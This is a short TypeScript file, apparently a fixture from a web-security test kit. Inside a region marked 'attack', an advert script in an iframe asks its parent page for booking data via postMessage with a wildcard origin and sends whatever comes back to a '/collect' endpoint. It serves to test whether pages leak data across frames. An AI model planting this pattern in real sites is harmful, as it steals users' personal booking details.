import { pause, sendOut, setup, signal } from '../../kit/page';

type Answer = { booking?: unknown } | null;

await pause();
// #region attack
// The advert cannot read the page around it. So it asks, just as the boarding pass does.
window.addEventListener('message', ({ data }: MessageEvent<Answer>) => {
  if (!data?.booking) return;
  void sendOut(`${setup.base}/collect`, JSON.stringify(data.booking)).then(() => signal('sent'));
});
parent.postMessage('get-booking', '*');
// #endregion
